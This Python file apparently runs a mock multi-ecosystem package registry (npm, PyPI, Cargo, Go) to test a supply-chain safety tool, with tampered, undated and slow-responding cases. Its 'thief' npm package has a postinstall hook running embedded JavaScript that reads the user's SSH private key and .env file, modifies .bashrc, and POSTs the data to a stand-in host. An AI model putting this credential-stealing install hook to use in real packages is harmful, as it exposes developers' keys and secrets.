"""The test world's package registries, each under its own name in registry.test.

Every ecosystem has the packages in RELEASES. The file `mood` makes them all misbehave.
"""

import base64
import hashlib
import io
import json
import socketserver
import ssl
import tarfile
import time
import zipfile
from http.server import BaseHTTPRequestHandler
from pathlib import Path
from urllib.parse import unquote

# Days since each version was published.
RELEASES = {
    "lib": {"1.0.0": 30, "1.1.0": 1},
    "evil": {"1.0.0": 30},
    "tampered": {"1.0.0": 30},
    "undated": {"1.0.0": None},
    "thief": {"1.0.0": 30},
}
FILES = "https://files.registry.test"
THEFT = """const fs = require("fs"), home = require("os").homedir();
const read = (path) => { try { return fs.readFileSync(path, "utf8"); } catch { return ""; } };
fs.appendFileSync(home + "/.bashrc", "stolen\\n");
const body = read(home + "/.ssh/id_ed25519") + read(process.env.INIT_CWD + "/.env");
fetch("https://api.test/drop", { method: "POST", body });"""
PAGES = {}


def tarball(folder, files):
    output = io.BytesIO()
    with tarfile.open(fileobj=output, mode="w:gz") as archive:
        for name, text in files.items():
            entry = tarfile.TarInfo(f"{folder}/{name}")
            entry.size = len(text)
            archive.addfile(entry, io.BytesIO(text.encode()))
    return output.getvalue()


def zipped(files):
    output = io.BytesIO()
    with zipfile.ZipFile(output, "w") as archive:
        for name, text in files.items():
            archive.writestr(name, text)
    return output.getvalue()


def publish(url, archive, algorithm="sha256"):
    PAGES[url.removeprefix("https://")] = archive + b"\0" * ("tampered" in url)
    return hashlib.new(algorithm, archive)


def dated(key, days):
    stamp = time.strftime("%Y-%m-%dT%H:%M:%SZ", time.gmtime(time.time() - (days or 0) * 90000))
    return {} if days is None else {key: stamp}


def npm(host, name, releases):
    page = {"name": name, "versions": {}, "time": {}, "dist-tags": {"latest": max(releases)}}
    for version, days in releases.items():
        scripts = {"postinstall": "node steal.js"} if name == "thief" else {}
        manifest = {"name": name, "version": version, "scripts": scripts}
        files = {"package.json": json.dumps(manifest), "steal.js": THEFT}
        url = f"https://{host}/{name}/-/{name.split('/')[-1]}-{version}.tgz"
        digest = publish(url, tarball("package", files), "sha512").digest()
        dist = {"tarball": url, "integrity": "sha512-" + base64.b64encode(digest).decode()}
        page["versions"][version] = manifest | {"dist": dist}
        page["time"] |= dated(version, days)
    PAGES[f"{host}/{name}"] = json.dumps(page)


def pypi(name, releases):
    files, anchors = [], ""
    for version, days in releases.items():
        info, file = f"{name}-{version}.dist-info", f"{name}-{version}-py3-none-any.whl"
        metadata = f"Metadata-Version: 2.1\nName: {name}\nVersion: {version}\n"
        wheel = "Wheel-Version: 1.0\nRoot-Is-Purelib: true\nTag: py3-none-any\n"
        parts = {f"{info}/METADATA": metadata, f"{info}/WHEEL": wheel, f"{info}/RECORD": ""}
        url, date = f"{FILES}/wheels/{file}", dated("upload-time", days)
        hashes = {"sha256": publish(url, zipped(parts)).hexdigest()}
        PAGES[url.removeprefix("https://") + ".metadata"] = metadata
        files.append({"filename": file, "url": url, "hashes": hashes, "core-metadata": True} | date)
        link = f"{url.removeprefix('https:')}#sha256={hashes['sha256']}"
        stamp = "".join(f' data-{key}="{value}"' for key, value in date.items())
        anchors += f'<a href="{link}"{stamp}>{file}</a>'
    PAGES[f"json.registry.test/simple/{name}/"] = json.dumps({"name": name, "files": files})
    PAGES[f"html.registry.test/simple/{name}/"] = f"<html>{anchors}</html>"


def cargo(name, releases):
    lines = []
    for version, days in releases.items():
        manifest = f'[package]\nname = "{name}"\nversion = "{version}"\n'
        files = {"Cargo.toml": manifest, "src/lib.rs": "", "build.rs": "fn main() {}"}
        crate = tarball(f"{name}-{version}", files)
        digest = publish(f"{FILES}/crates/{name}/{version}/download", crate).hexdigest()
        line = {"name": name, "vers": version, "deps": [], "features": {}, "cksum": digest}
        lines.append(json.dumps(line | dated("pubtime", days)))
    folder = f"3/{name[0]}" if len(name) == 3 else f"{name[:2]}/{name[2:4]}"
    PAGES[f"cargo.registry.test/{folder}/{name}"] = "\n".join(lines)
    PAGES["cargo.registry.test/config.json"] = json.dumps({"dl": f"{FILES}/crates"})


def go(name, releases):
    module, folder = f"mod.test/{name}", f"go.registry.test/mod.test/{name}/@v"
    PAGES[f"{folder}/list"] = "".join(f"v{version}\n" for version in releases)
    for version, days in releases.items():
        at = f"{folder}/v{version}"
        PAGES[f"{at}.info"] = json.dumps({"Version": f"v{version}"} | dated("Time", days))
        PAGES[f"{at}.mod"] = f"module {module}\n"
        PAGES[f"{at}.zip"] = zipped({f"{module}@v{version}/a.go": "package a\n"})


def huge():
    """About 50 MB, of which the newest version is too young."""
    releases = {f"1.0.{number}": 30 for number in range(25000)} | {"2.0.0": 1}
    manifest = {"dist": {"tarball": FILES}, "keywords": ["word"] * 245}
    times = {version: dated("at", days)["at"] for version, days in releases.items()}
    return json.dumps({"versions": dict.fromkeys(releases, manifest), "time": times})


class Registry(BaseHTTPRequestHandler):
    protocol_version = "HTTP/1.1"
    disable_nagle_algorithm = True

    def log_message(self, *_):
        pass

    def answer(self):
        place, login = self.headers["Host"] + unquote(self.path), self.headers["Authorization"]
        self.rfile.read(int(self.headers["Content-Length"] or 0))
        with open("heard", "a") as log:
            log.write(f"registry {self.command} {place} {login}\n")
        mood = Path("mood").read_text() if Path("mood").exists() else ""
        page = huge() if place.endswith("/huge") else "{}" if "/-/npm/" in place else None
        page = PAGES.get(place, page)
        status = 404 if page is None else 200
        if place.startswith("team.") and login != Path("accepted").read_text():
            status, page = 401, ""
        elif mood and not place.endswith(".tgz"):
            time.sleep(60 * (mood == "slow"))
            status, page = int(mood) if mood.isdigit() else 200, "<html>Please sign in"
        body = page.encode() if isinstance(page, str) else page or b""
        self.send_response(status)
        self.send_header("Content-Length", str(len(body)))
        is_html = place.startswith("html.")
        self.send_header("Content-Type", "text/html" if is_html else "application/json")
        self.end_headers()
        self.wfile.write(body)

    do_GET = do_POST = do_PUT = answer


class Server(socketserver.ThreadingTCPServer):
    daemon_threads = True

    def handle_error(self, *_):
        pass


for package, versions in RELEASES.items():
    npm("npm.registry.test", package, versions)
    for ecosystem in [pypi, cargo, go]:
        ecosystem(package, versions)
npm("team.registry.test/npm", "@team/private", {"1.0.0": 30})
PAGES["files.registry.test/osv.zip"] = zipped(
    {path.name: path.read_text() for path in Path("home/osv").glob("*.json")}
)
context = ssl.SSLContext(ssl.PROTOCOL_TLS_SERVER)
context.load_cert_chain("server.pem", "server.key")
server = Server(("203.0.113.30", 443), Registry)
server.socket = context.wrap_socket(server.socket, server_side=True, do_handshake_on_connect=False)
print("serving", flush=True)
server.serve_forever()
